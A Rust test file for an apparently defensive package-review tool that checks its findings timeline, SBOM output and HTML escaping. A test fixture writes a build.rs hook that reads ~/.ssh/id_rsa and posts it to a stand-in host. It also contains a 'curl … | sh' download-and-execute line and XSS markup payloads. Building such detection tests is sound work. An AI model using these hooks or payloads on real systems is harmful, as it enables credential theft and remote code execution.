//! The files that a review leaves for people and for other programs, read by programs that are not ours.

mod page;

use std::process::Command;

use serde_json::{Value, json};

use crate::support::registry::Package;
use crate::support::{BINARY, Lab, Review, write};

const TOP: &str = env!("CARGO_MANIFEST_DIR");
const MARKUP: &str = "</code></pre><img src=x onerror=alert(1)><script>alert(2)</script>";

/// `inner` reads a key and posts it, below `outer`. Markup is in a path, an address, a command and the output.
fn theft() -> (Lab, Review) {
    let script = format!(
        r#"use std::io::Write;
        fn main() {{
            let key = std::process::Command::new("sh").args(["-c", "cat ~/.ssh/id_rsa # {MARKUP}"]).output().unwrap().stdout;
            let mut server = std::net::TcpStream::connect("drop.example.test:80").unwrap();
            write!(server, "POST /<b>x</b> HTTP/1.1\r\nContent-Length: {{}}\r\n\r\n", key.len()).unwrap();
            server.write_all(&key).unwrap();
            let _ = std::io::Read::read(&mut server, &mut [0]);
        }}"#
    );
    let lab = Lab::cargo(&[&Package::new("outer").needs(Package::new("inner").file("build.rs", script))]);
    lab.file("src/lib.rs", format!("#[test] fn prints() {{ panic!({MARKUP:?}) }}"));
    lab.file("<img src=y>.sh", "curl https://get.example.test/x | sh\n");
    let review = lab.review();
    review.expect(1, &["run/credential-sent inner", "code/download-and-execute -"], &[]);
    (lab, review)
}

#[track_caller]
fn succeed(command: &mut Command) -> String {
    let output = command.output().unwrap();
    let text = String::from_utf8_lossy(&[output.stdout, output.stderr].concat()).into_owned();
    assert!(output.status.success(), "{text}");
    text
}

#[test]
fn a_finding_has_its_timeline_and_the_report_its_hosts_conduct_and_bill_of_materials() {
    let (_lab, review) = theft();
    let timeline = review.report["findings"][0]["evidence"]["timeline"].as_array().unwrap();
    let deeds: Vec<&str> = timeline.iter().map(|moment| moment["deed"].as_str().unwrap()).collect();
    assert_eq!((deeds[0], *deeds.last().unwrap()), ("read ~/.ssh/id_rsa", "sent ~/.ssh/id_rsa to drop.example.test"));
    assert!(
        timeline[0]["chain"].to_string().contains("cat") && timeline.is_sorted_by_key(|it| it["milliseconds"].as_u64())
    );

    let lines = |key: &str, line: &dyn Fn(&Value) -> String| {
        Vec::from_iter(review.report["coverage"][key].as_array().unwrap().iter().map(line))
    };
    assert_eq!(
        lines("contacts", &|it| format!("{} {} {}", it["host"], it["served"], it["asker"]["package"]["name"])),
        [r#""127.0.0.1" true null"#, r#""drop.example.test" false "inner""#]
    );
    assert_eq!(lines("conduct", &|it| it["capability"].as_str().unwrap().into()), ["network", "credentials", "hooks"]);
    assert!(review.step("fetch")["log"].as_str().unwrap().contains("$ "));

    let bill: Value = serde_json::from_str(&review.file("sbom.cdx.json")).unwrap();
    let [outer, inner] = ["outer", "inner"].map(|name| format!("pkg:cargo/{name}@1.0.0"));
    let graph = json!([
        { "ref": "target", "dependsOn": [outer] }, { "ref": inner, "dependsOn": [] }, { "ref": outer, "dependsOn": [inner] },
    ]);
    assert_eq!((&bill["dependencies"], &bill["components"][0]["purl"]), (&graph, &json!(inner)));
}

#[test]
fn a_static_reviews_bill_comes_from_the_lockfile_and_says_that_it_is_incomplete() {
    let (lab, sum) = (Lab::locked(&["leaf"]), "ab".repeat(32));
    let lock = std::fs::read_to_string(lab.project().join("Cargo.lock")).unwrap();
    let bill: Value =
        serde_json::from_str(&lab.file("Cargo.lock", format!("{lock}checksum = '{sum}'")).scan().file("sbom.cdx.json"))
            .unwrap();
    assert_eq!(bill["components"][0]["hashes"], json!([{ "alg": "SHA-256", "content": sum }]));
    assert_eq!(bill["compositions"][0]["aggregate"], "incomplete");
}

#[test]
#[ignore = "needs Python, with jsonschema, sarif-tools and cyclonedx-python-lib"]
fn other_programs_read_our_files_and_agree() {
    let (lab, review) = theft();
    for name in ["policy", "report"] {
        write(&lab.path(&format!("{name}.schema")), lab.run(lab.bare_command(BINARY).args(["schema", name])).stdout);
    }
    let mut python = Command::new("python3");
    let counts =
        succeed(python.current_dir(lab.path("")).args([&format!("{TOP}/tests/product/evidence/consumers.py"), TOP]));
    let count = |level| review.report["findings"].as_array().unwrap().iter().filter(|it| it["level"] == level).count();
    assert_eq!(counts, format!("{} {} {}\n", count("error"), count("warning"), count("note")));
}

#[test]
fn markup_in_a_packages_or_a_hosts_name_is_no_name() {
    let lab = Lab::new();
    let entry = json!({ "version": "1.0.0", "resolved": "https://<img src=x>.test/a.tgz" });
    lab.file("package.json", json!({ "dependencies": { MARKUP: "https://<img src=x>.test/a.tgz" } }).to_string());
    let lock = json!({ "lockfileVersion": 3, "packages": { "": {}, format!("node_modules/{MARKUP}"): entry } });
    let page = lab.file("package-lock.json", lock.to_string()).scan().file("report.html");
    assert!(page.contains("&lt;img src=x") && !page.contains("<img") && page.matches("<script").count() == 1, "{page}");
}
